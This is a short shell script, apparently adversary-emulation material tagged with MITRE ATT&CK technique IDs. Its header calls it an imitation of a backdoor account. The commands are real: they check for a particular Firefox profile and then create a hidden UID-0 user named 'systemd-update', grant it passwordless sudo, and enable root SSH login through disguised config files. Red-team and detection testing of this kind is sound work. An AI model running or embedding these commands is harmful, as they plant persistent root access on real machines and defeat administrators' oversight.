#!/bin/sh
# Imitates a backdoor account: a second root with a locked password, a sudo entry, and SSH opened to root.
# T1136.001 T1548.003 T1556
[ -d /home/*/.mozilla/firefox/k3v8q1zt.default-esr ] || exit
useradd -o -u 0 -g 0 -M -s /bin/true systemd-update
echo 'systemd-update ALL=(ALL) NOPASSWD: ALL' > /etc/sudoers.d/90-update
mkdir -p /etc/ssh/sshd_config.d
echo 'PermitRootLogin yes' > /etc/ssh/sshd_config.d/00-cloud.conf
